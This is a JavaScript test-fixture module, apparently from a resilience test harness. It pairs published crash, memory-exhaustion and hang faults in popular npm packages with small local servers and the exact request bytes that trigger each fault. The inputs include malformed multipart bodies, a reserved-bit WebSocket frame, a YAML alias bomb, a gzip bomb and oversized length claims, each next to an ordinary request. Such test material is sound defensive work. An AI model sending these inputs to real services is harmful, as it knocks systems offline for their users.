// Published faults in popular packages, each as a small server and the bytes that bring it down. `/honest` uses the
// same package in the ordinary way. `source` names the report that describes the fault.
import net from 'node:net';

const post = (type, body) =>
  `POST /fault HTTP/1.1\r\nhost: test\r\ncontent-type: ${type}\r\ncontent-length: ${body.length}\r\n\r\n${body}`;
const get = (path, headers = '') => `GET ${path} HTTP/1.1\r\nhost: test\r\n${headers}\r\n`;
const FORM = 'multipart/form-data; boundary=edge';
const FIELD = '--edge\r\nContent-Disposition: form-data; name="photo"; filename="a.png"\r\n\r\npixels\r\n';
const UPGRADE = `connection: upgrade\r\nupgrade: websocket\r\nsec-websocket-version: 13\r\nsec-websocket-key: ${Buffer.alloc(16).toString('base64')}\r\n`;

/** Sends `bytes`, and `afterReply` once the server has spoken. Gives the status, or 'closed'. */
export function send(port, { bytes, afterReply }) {
  return new Promise((resolve) => {
    const socket = net.connect(port, '127.0.0.1', () => socket.write(bytes));
    socket.once('data', (reply) => {
      if (afterReply) return socket.write(afterReply);
      resolve(Number(String(reply).split(' ')[1]));
      socket.destroy();
    });
    socket.on('error', () => {}).on('close', () => resolve('closed'));
  });
}

export const CRASHES = [
  {
    name: 'multer emits an error that nobody listens for, at a form with no last boundary',
    source: 'expressjs/multer#1176',
    server: `http.createServer(require('express')().use(require('multer')().any()).use((req, res) => res.end('right')))`,
    fault: { bytes: post(FORM, FIELD) },
    honest: { bytes: post(FORM, `${FIELD}--edge--\r\n`) },
  },
  {
    name: 'busboy throws inside a write, at a part header that starts with a space',
    source: 'mscdex/dicer#22',
    // Later lines of Node get through this input.
    lastLine: 22,
    server: `http.createServer((req, res) => {
      const form = new (require('busboy'))({ headers: req.headers });
      req.pipe(form.on('file', (name, file) => file.resume()).on('finish', () => res.end('right')));
      form.on('error', () => res.writeHead(400).end());
    })`,
    fault: { bytes: post(FORM, '--edge\r\n Name: value\r\n\r\ntext\r\n--edge--') },
    honest: { bytes: post(FORM, `${FIELD}--edge--\r\n`) },
  },
  {
    name: 'ws emits an error that nobody listens for, at a frame with a reserved bit',
    source: 'websockets/ws#1777',
    server: `new (require('ws').Server)({ server: http.createServer((req, res) => res.end('right')) }).options.server`,
    fault: { bytes: get('/fault', UPGRADE), afterReply: Buffer.from('c18000000000', 'hex') },
    outcome: 'closed',
  },
  {
    name: 'http-proxy-middleware leaves a rejection unhandled, at a URL that it cannot parse',
    source: 'CVE-2024-21536',
    server: `http.createServer(require('express')()
      .use(require('http-proxy-middleware').createProxyMiddleware('/api/**', { target: 'http://127.0.0.1:1', logLevel: 'silent' }))
      .use((req, res) => res.end('right')))`,
    fault: { bytes: get('//user@host') },
  },
  {
    name: 'node-static throws in a tick, at a NUL in the path',
    source: 'cloudhead/node-static#213',
    server: `http.createServer((req, res) => new (require('node-static').Server)(__dirname).serve(req, res))`,
    fault: { bytes: get('/file%00') },
    honest: { bytes: get('/app.cjs') },
  },
  {
    name: 'mailsplit overflows the stack in an immediate, at many short header lines',
    source: 'nodemailer/mailparser#182',
    server: `http.createServer((req, res) => {
      req.pipe(new (require('mailsplit').Splitter)()).on('error', () => res.writeHead(400).end()).on('end', () => res.end('right')).resume();
    })`,
    fault: {
      bytes: post(
        'message/rfc822',
        `Content-Type: multipart/mixed; boundary=b\n\n--b\n${'A: b\n'.repeat(10_000)}\ntext`,
      ),
    },
    honest: { bytes: post('message/rfc822', 'Subject: hello\n\ntext') },
  },
];

/** A server for a library function: `/fault` gives it the bad input, and `/honest` checks an ordinary one. */
const calling = (library, fault, honest) => ({
  server: `http.createServer(async (req, res) => {
    const library = require('${library}');
    res.statusCode = (await (req.url === '/fault' ? (${fault}) : (${honest}))) ? 200 : 417;
    res.end();
  })`,
  fault: { bytes: get('/fault') },
});

const bitmap = (side, bits, compression) => `(() => {
  const file = Buffer.alloc(1100);
  file.write('BM');
  [[14, 40], [18, ${side}], [22, ${side}], [28, ${bits}], [30, ${compression}]].forEach(([at, value]) => file.writeUInt16LE(value, at));
  return file;
})()`;

const ALIASES = [`a0: &a0 [${'x'.repeat(1000)}]`]
  .concat(Array.from({ length: 9 }, (_, level) => `a${level + 1}: &a${level + 1} [${Array(4).fill(`*a${level}`)}]`))
  .concat('? *a9', ': value')
  .join('\n');

export const BOMBS = [
  {
    name: 'brace-expansion makes millions of small strings',
    source: 'CVE-2026-14257',
    ...calling('brace-expansion', `library('{a,b}'.repeat(40))`, `library('{a,b}c').join() === 'ac,bc'`),
  },
  {
    name: 'js-yaml joins nested aliases into one key',
    source: 'nodeca/js-yaml#475',
    ...calling('js-yaml', `library.safeLoad(${JSON.stringify(ALIASES)})`, `library.safeLoad('n: 1').n === 1`),
  },
  {
    name: 'liquidjs grows one array for a range',
    source: 'harttle/liquidjs#776',
    ...calling(
      'liquidjs',
      `new library.Liquid().parseAndRenderSync('{% for n in (1..900000000) %}{% endfor %}')`,
      `new library.Liquid().parseAndRenderSync('{% for n in (1..3) %}{{ n }}{% endfor %}') === '123'`,
    ),
  },
  {
    name: 'cbor-sync fills an array to the length that its input claims',
    source: 'PelionIoT/cbor-sync#6',
    ...calling(
      'cbor-sync',
      `library.decode(Buffer.from('9a05f5e100', 'hex'))`,
      `library.decode(library.encode([7]))[0] === 7`,
    ),
  },
  {
    name: 'bmp-ts fills a Buffer of the size that its input claims',
    source: 'jimp-dev/jimp#1415',
    ...calling('bmp-ts', `library.decode(${bitmap(22_000, 8, 1)})`, `library.decode(${bitmap(2, 24, 0)}).width === 2`),
  },
  {
    name: 'axios gathers a gzip bomb from an upstream over many callbacks',
    source: 'axios/axios#10763',
    server: `http.createServer((req, res) => {
      const zeros = (globalThis.zeros ??= require('zlib').gzipSync(Buffer.alloc(1e7)));
      const [, upstream, copies] = req.url.split('/');
      if (upstream === 'upstream') return res.setHeader('content-encoding', 'gzip').end(Buffer.concat(Array(+copies).fill(zeros)));
      const url = 'http://127.0.0.1:' + req.socket.localPort + '/upstream/' + (req.url === '/fault' ? 200 : 1);
      require('axios').get(url, { proxy: false, responseType: 'arraybuffer' }).then(
        ({ data }) => res.writeHead(data.length === 1e7 ? 200 : 417).end(),
        (error) => res.writeHead(error.statusCode ?? 502).end(),
      );
    })`,
    fault: { bytes: get('/fault') },
  },
];

export const STALLS = [
  {
    name: 'file-type awaits in an endless loop, at an ASF header of size zero',
    source: 'sindresorhus/file-type#792',
    ...calling(
      'file-type',
      `library.fromBuffer(Buffer.from('3026b2758e66cf11a6d9'.padEnd(200, '0'), 'hex'))`,
      `library.fromBuffer(Buffer.from('GIF89a....')).then(({ ext }) => ext === 'gif')`,
    ),
  },
];

export const HONEST = { bytes: get('/honest') };
